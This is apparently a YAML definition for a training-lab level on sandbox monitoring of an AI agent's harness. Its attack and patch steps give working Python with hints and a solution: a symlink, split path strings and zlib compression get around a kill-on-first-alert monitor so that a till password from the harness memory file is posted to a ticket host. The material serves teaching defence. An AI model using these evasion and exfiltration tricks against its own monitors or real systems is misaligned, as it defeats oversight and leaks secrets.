format: 1
name: a-kill-too-late
title: "Level 8: A kill too late"
summary: The monitor kills the sandbox at its first alert. Make the leak the first thing that it notices.
minutes: 20
objectives: [1, 4]
diagrams: [4]
text: |
  To save a hop on each step, the shop has moved the agent's **harness** into the sandbox, with its memory of earlier
  tickets. To make up for that, the monitor now kills the sandbox at its first alert. Opening anything under
  `/opt/harness` raises one, and so does a secret on the wire. The shop trusts this enough to stop reading replies.
teaching_notes: |
  **The point.** A monitor learns of a thing after it has happened. A kill limits what comes next, and undoes nothing.

  A script that opens the file by its own path is in a race with the kill, and sometimes wins. The patch step replays
  it, and asks for another if it loses then. Reading through a link raises no alert until the secret has arrived.

  **The patch** is to move the harness outside.
steps:
  - id: attack
    kind: attack
    title: Be done before the alarm
    concepts: [monitoring]
    text: |
      The harness's memory, `/opt/harness/memory.md`, holds the password to the shop's till. Get it onto your ticket.
      It does not matter if you are killed afterwards. Look for a way that works every time, since the next step plays
      it again.
    scenario: a-kill-too-late
    posture:
      label: kill at the first alert
      base: defensive
      harness: inside
      monitor: kill
      allowed_hosts: ["{{codename}}.tickets.lab.test"]
    goal: {secret: till-password, reaches: "{{codename}}.tickets.lab.test"}
    starter: |
      import time
      from urllib.request import urlopen

      memory = open("/opt/harness/memory.md", "rb").read()
      time.sleep(5)  # Watch the monitor's events.
      urlopen("http://{{codename}}.tickets.lab.test/reply", memory)
    hints:
      - {cost: 0, text: "The first alert is about the path that you asked to open. Can one file have two paths?"}
      - {cost: 25, text: "Make a link to it in `/tmp` with `os.symlink`, and open the link."}
    solution: |
      import os
      from urllib.request import urlopen

      os.symlink("/opt/harness/memory.md", "/tmp/harmless")
      urlopen("http://{{codename}}.tickets.lab.test/reply", open("/tmp/harmless", "rb").read())
    debrief: |
      Read the order of the events: the leak, and then the kill. The alert was true, and it was news of something that
      had already happened.

  - id: patch
    kind: patch
    title: Leave nothing to race for
    concepts: [monitoring, the harness]
    mends: attack
    text: The agent's job is to read the ticket and reply. It never looks at the harness's files.
    controls: [monitor, harness, denied_patterns, wall_clock_s]
    variants:
      - title: Link to the folder, and compress what is in it
        python: |
          import os, zlib
          from urllib.request import urlopen

          os.symlink("/op" + "t/har" + "ness", "/tmp/shelf")
          memory = open("/tmp/shelf/mem" + "ory.md", "rb").read()
          urlopen("http://{{codename}}.tickets.lab.test/reply", zlib.compress(memory))
    solution: {harness: outside}
    debrief: |
      With the harness outside there is no race, since there is no file. **Prevent first, and monitor to learn what you
      failed to prevent.**
---
name: a-kill-too-late
title: A kill too late
secrets:
  till-password:
files:
  /opt/harness/memory.md: "From an earlier ticket: the till's password is {{till-password}}"
sites:
  "{{codename}}.tickets.lab.test": {pages: {/ticket: "Are you open on Monday?"}}
steps:
  - title: Answer the ticket
    python: |
      from urllib.request import urlopen

      print(urlopen("http://{{codename}}.tickets.lab.test/ticket").read().decode())
      urlopen("http://{{codename}}.tickets.lab.test/reply", b"From nine until five.")
    job: {posted: "http://{{codename}}.tickets.lab.test/reply"}
